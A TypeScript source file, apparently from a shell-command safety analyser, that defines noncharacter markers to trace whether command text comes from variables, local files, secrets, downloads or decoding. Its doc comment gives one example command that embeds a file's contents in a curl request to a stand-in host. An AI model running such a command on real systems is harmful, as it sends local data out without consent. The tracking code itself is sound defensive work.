/**
 * Text that is known only when a command runs is written as one Unicode noncharacter that says where it
 * comes from. `curl "x.test/$(cat a)"` has the argument `x.test/${FILE}`. Since values stay plain strings,
 * their origin survives variables, pipes and being parsed again by `sh -c`.
 */
export const VARIABLE = '\uFDD0';
export const COMPUTED = '\uFDD1';
/** The content of a local file, or a fact about this machine. */
export const FILE = '\uFDD2';
export const SECRET = '\uFDD3';
export const DOWNLOADED = '\uFDD4';
export const DECODED = '\uFDD5';

const ALL = [VARIABLE, COMPUTED, FILE, SECRET, DOWNLOADED, DECODED];
const ANY = /[\uFDD0-\uFDD5]+/g;

export function standInsOf(text: string): string {
  return isKnown(text) ? '' : ALL.filter((standIn) => text.includes(standIn)).join('');
}

export function replaceStandIns(text: string, replacement: string): string {
  return text.replace(ANY, replacement);
}

export function isKnown(text: string): boolean {
  return text.search(ANY) < 0;
}
